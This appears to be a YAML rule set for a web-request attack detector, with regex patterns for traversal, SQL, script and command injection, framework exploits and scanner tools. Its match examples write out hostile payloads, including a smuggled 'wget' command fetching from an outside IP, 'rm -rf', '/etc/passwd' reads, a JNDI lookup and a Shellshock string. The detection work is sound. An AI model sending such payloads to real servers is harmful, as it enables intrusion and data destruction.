# Attacks in the text of a request, and the tools that send them.
profile: generic

rules:
  # Traversal and injection

  - id: encoded-traversal
    group: evasion
    description: Tried to climb out of the site's folder with a disguised ../
    match_target: raw_target
    pattern: '(?i)^[^?]*[/\\](?:\.%2e|%2e\.|%2e%2e)(?:/|%2f|%5c)|^[^?]*(?:/\.\.;|\.\.(?:%2f|%5c|\\)\.\.)|%252e%252e(?:/|%(?:25)?(?:2f|5c))|\.\.%25(?:2f|5c)\.\.|%c0%ae%c0%ae|\.\.%c[01]%(?:af|9c|1c)|%%32%65|%u002e%u002e'
    score: 20
    lasting: true
    examples:
      match: ["/cgi-bin/.%2e/.%2e/bin/ls", "/a/..;/manager/", "/get?f=%252e%252e%252fx", "/static/..%2f..%2fapp.py"]
      miss: ["/css/../img/logo.png", "/login?next=..%2Fhome", "/compare/v1...v2", "/list?word=%C0%AF", "/?next=wait%252E%252E%252E"]

  - id: system-file
    group: probe
    description: Tried to read a file of the server's operating system
    match_target: decoded_path
    pattern: '(?i)(?:^|\.\.|@fs)[/\\]+(?:etc[/\\](?:passwd|shadow|hosts)|proc/self/|windows[/\\]win\.ini|boot\.ini)'
    score: 20
    lasting: true
    examples:
      match: ["/static/../../../etc/passwd", "/etc/shadow"]
      miss: ["/docs/etc/passwd", "/etc/designs/site.css"]

  - id: file-inclusion
    group: probe
    description: Tried to make a page read one of the server's private files
    match_target: query_string
    pattern: '(?i)(?:\.\.|=|file:)[/\\]*(?:etc[/\\](?:passwd|shadow)|proc/self/|windows[/\\]win\.ini)|\.\./(?:\.env|wp-config\.php)|php://(?:input|filter)|(?:expect|phar|gopher)://|//169\.254\.169\.254'
    unless: &free-text {query_string: '(?i)[?&](?:s|q|query|search[a-z_]*|keys|keywords?|term|text|prompt|sql|sql_query|where|cql_filter|action_name|dt)='}
    score: 18
    lasting: true
    examples:
      match: ["/view?file=../../etc/passwd", "/?page=php://filter/resource=index"]
      miss: ["/?s=%2Fetc%2Fpasswd", "/files?dir=../photos"]

  - id: deep-traversal
    group: probe
    description: Tried to make a page read a file far outside its folder
    match_target: query_string
    pattern: '(?:\.\.[/\\]+){4}'
    unless:
      query_string: '(?i)[?&](?:s|q|query|search[a-z_]*)=|etc[/\\]passwd|\.\./[\w /%.-]*\w\.(?:jpe?g|png|gif|webp|svg|css|js|pdf|mp[34])(?:&|$)'
    score: 18
    lasting: true
    examples:
      match: ["/x?f=..%2F..%2F..%2F..%2Fapp"]
      miss: ["/thumb.php?src=../../../../uploads/a.jpg&w=90", "/files?dir=../photos"]

  - id: remote-inclusion
    group: probe
    description: Tried to make a page run a script from another server
    match_target: query_string
    pattern: '(?i)=(?:https?|ftp)://[^&?]+\.(?:txt|gif|jpg|dat)\?+$|[?&](?:mosconfig_absolute_path|globals\[[a-z_]+\]|_server\[document_root\])='
    score: 12
    lasting: true
    examples:
      match: ["/index.php?page=http://198.51.100.9/id.txt??", "/a.php?mosConfig_absolute_path=x"]
      miss: ["/out?url=https://site.example/notes.txt"]

  - id: injection-in-path
    group: probe
    description: Tried to slip database commands or a script into a page's address
    match_target: decoded_path
    pattern: '(?i)[''"0-9)][ +]+(?:(?:or|and)[ +]+(?:(?:pg_)?sleep\([0-9]|[0-9]+=[0-9])|union[ +]+(?:all[ +]+)?select[ +])|<script>|<(?:img|svg)[ /][^>]*\bon(?:error|load)='
    unless: {normalized_path: '(?i)/(?:search|tags?|wiki)/'}
    score: 15
    lasting: true
    examples:
      match: ["/item/7%27%20AND%20SLEEP(5)--", "/a/%3Cscript%3Ealert(1)"]
      miss: ["/search/%27%20or%201=1", "/news/2024%20union%20selection"]

  - id: sql-injection
    group: probe
    description: Tried to slip database commands into a page's parameters
    match_target: query_string
    pattern: '(?i)union(?:[\s(+]|/\*.*?\*/)+(?:all(?:[\s+]|/\*.*?\*/)+)?select(?:[\s(+]|/\*)|\b(?:pg_)?sleep\(\s*[0-9]|benchmark\([0-9]|waitfor\s+delay|extractvalue\(|updatexml\(|information_schema\.|dbms_pipe\.|xp_cmdshell|convert\(int,|\(select\s*\(?case\s+when|\bch(?:a)?r\([0-9]+\)\s*(?:\|\||\+)\s*ch|[''"0-9)]\s+(?:or|and)\s+[''"(]?[0-9]+[''"]?\s*=\s*[''"(]?[0-9]|''\s*(?:or|and)\s*''[a-z0-9]*''\s*=\s*''|\border\s+by\s+[0-9]+\s*(?:--|#)'
    unless: *free-text
    score: 18
    lasting: true
    examples:
      match: ["/?id=1+UnIoN/**/SeLeCt+1,2", "/item?id=1%27+or+%271%27=%271", "/item?id=7+AND+SLEEP(5)", "/item?id=7+and+1=2"]
      miss: ["/?s=union+select", "/news?topic=union+selection", "/adminer.php?sql=select+1+union+select+2", "/odata?$filter=a+eq+1+and+b+eq+2"]

  - id: script-injection
    group: probe
    description: Tried to slip a script into a page's parameters
    match_target: query_string
    pattern: '(?i)<script[\s>/]|<(?:img|svg|body|iframe|details)[\s/][^>]*\bon(?:error|load|toggle)\s*=|javascript:(?:alert|confirm|prompt)\b'
    unless: *free-text
    score: 15
    lasting: true
    examples:
      match: ["/?name=%3Cscript%3Ealert(1)%3C/script%3E", "/?x=%22%3E%3Csvg/onload=alert(1)%3E"]
      miss: ["/?q=%3Cscript%3E+tag", "/?lang=javascript"]

  - id: command-injection
    group: probe
    description: Tried to make the server run a command
    match_target: query_string
    pattern: '(?i)(?:[;|`]|\$\(|&&)\s*(?:(?:wget|curl|tftp|nslookup)\s+\S|cat\s+/|cd\s+/tmp|chmod\s|rm\s+-rf|uname\s+-|whoami\b|/bin/(?:ba)?sh)|\$\{ifs\}|\b(?:shell_exec|passthru|base64_decode|file_put_contents|ini_set|phpinfo|md5)\(|<\?php|\{\{7\*7\}\}'
    unless: *free-text
    score: 18
    lasting: true
    examples:
      match: ["/ping?host=x;wget+http://198.51.100.9/a", "/shell?cd+/tmp;rm+-rf+*", "/?a=%3C?php+phpinfo()"]
      miss: ["/list?tools=curl|wget", "/css?family=Roboto|Open+Sans"]

  - id: framework-exploit
    group: probe
    description: Tried a well-known way of making a web framework run the sender's code
    match_target: raw_target
    pattern: '(?i)allow_url_include(?:=|%3d)|auto_prepend_file(?:=|%3d)|think(?:\\|%5c)+(?:app|container)/invokefunction|pearcmd&|class\.module\.classloader\.|(?:\$|%24)(?:\{|%7b)(?:jndi(?::|%3a)[a-z]+(?::|%3a)|(?:\$|%24)(?:\{|%7b))|(?:#|%23)_memberaccess|java\.lang\.runtime(?:@|%40)|[?&]redirect(?:action)?:(?:\$|%24|%25)(?:\{|%7b)'
    score: 18
    lasting: true
    examples:
      match: ["POST /x?%ADd+allow_url_include%3d1", "/?s=/index/\\think\\app/invokefunction", "/?x=${jndi:ldap://a.example/a}"]
      miss: ["/docs/allow_url_include", "/?s=jndi"]

  - id: attack-in-search
    group: probe
    description: Sent one attack after another through the site's search box
    match_target: query_string
    pattern: '(?i)[''")0-9]\s*union\s+(?:all\s+)?select|[''")]\s*(?:or|and)\s+[^\s&]+=|sleep\([0-9]|waitfor\s+delay|\.\./\.\./|alert\(|onerror='
    also: {query_string: '(?i)[?&](?:s|q|search[a-z_]*|keys|keywords?|term)='}
    unless: {normalized_path: '(?i)/api/|/query$|/select$'}
    score: 4
    weak: true
    examples:
      match: ["/?s=x%27+union+select+1", "/search?q=../../etc/passwd", "/item?q=a&id=7+union+select+1"]
      miss: ["/?s=union+select", "/?s=%2Fetc%2Fpasswd"]

  - id: null-byte
    group: evasion
    description: Hid a control character in the address, to cut it short or add a header
    match_target: raw_target
    pattern: '(?i)^[^?]*%00|%0d%0a(?:set-cookie|location)(?::|%3a)'
    score: 8
    distinct: true
    examples:
      match: ["/upload.php%00.jpg", "/?r=%0d%0aSet-Cookie:a=b"]
      miss: ["/?text=one%0D%0Atwo", "/sale/100%25"]

  # Tools and other protocols

  - id: scanner-agent
    group: probe
    description: Named itself as a tool that searches sites for weaknesses
    match_target: user_agent
    pattern: '(?i)sqlmap|nikto|\bnuclei\b|wpscan|joomscan|droopescan|acunetix|netsparker|nessus|openvas|nmap scripting|masscan|zgrab|dirbuster|gobuster|feroxbuster|dirsearch|fuzz faster|wfuzz|\(hydra\)|havij|commix|zmeu|morfeus|l9explore|l9tcpid|mozlila/'
    score: 18
    lasting: true
    examples:
      match: ["sqlmap/1.8#stable (https://sqlmap.org)", "Mozilla/5.0 zgrab/0.x", "Fuzz Faster U Fool v2.1.0"]
      miss: ["curl/8.5.0", "python-requests/2.32.3", "NucleicReader/2.0"]

  - id: attack-in-agent
    group: probe
    description: Put an attack in the place of the browser's name
    match_target: user_agent
    pattern: '(?i)\$\{(?:jndi|\$\{)|\(\) \{ ?:|<\?php|<script|jdatabasedriver|union\s+select|sleep\([0-9]|waitfor delay'
    score: 35
    lasting: true
    examples:
      match: ["${jndi:ldap://a.example/a}", "() { :; }; /bin/id"]
      miss: ["Mozilla/5.0 (X11; Linux x86_64; rv:140.0) Gecko/20100101 Firefox/140.0"]

  - id: other-protocol
    group: probe
    description: Spoke something other than HTTP to the web server
    match_target: not_http
    pattern: '(?s).{3}'
    unless: {not_http: '^(?:\x16\x03|\\x16\\x03|(?:GET|HEAD|POST|PUT) [/ ]|- |<BADREQ>|PROXY )'} # HAProxy logs an unused connection as <BADREQ>
    score: 8
    weak: true
    lasting: true
    examples:
      match: ["SSH-2.0-Go", '{"id":1,"method":"mining.subscribe"}']
      miss: ["-", "- - HTTP/1.1", "<BADREQ>", "GET /a very long address that was cut"]

  # A browser does this a few times when given https:// with the wrong port.
  - id: tls-on-plain-port
    description: Kept starting encrypted connections on the unencrypted port
    match_target: not_http
    pattern: '^(?:\x16\x03|\\x16\\x03)'
    rate_limit: 2/minute
    burst: 8
    score: 10
    weak: true
    examples:
      match: ["\x16\x03\x01\x02"]
      miss: ["SSH-2.0-Go"]

  - id: proxy-request
    group: probe
    description: Tried to use the site as a proxy to reach another one
    match_target: raw_target
    pattern: '(?i)^https?://[^/]*(?:\b(?:google|bing|baidu|yahoo|qq|ipify|ip-api|ipinfo|httpbin|ifconfig)\.[a-z]{2,3}(?::[0-9]+)?(?:/|$)|/.*(?:azenv|proxyjudge|proxy[_-]?check|testproxy))'
    score: 12
    lasting: true
    examples:
      match: ["http://www.google.com/", "http://judge.example/azenv.php"]
      miss: ["http://site.example/news", "/out?to=http://www.google.com/"]

  - id: refused-proxy-request
    group: probe
    description: Kept asking for pages of other sites, as if this one were a proxy
    match_target: raw_target
    pattern: '^https?://'
    status_codes: [400, 403, 404, 405, 421, 444]
    score: 4
    weak: true
    examples:
      match: ["http://other.example/ 400"]
      miss: ["http://site.example/ 200"]
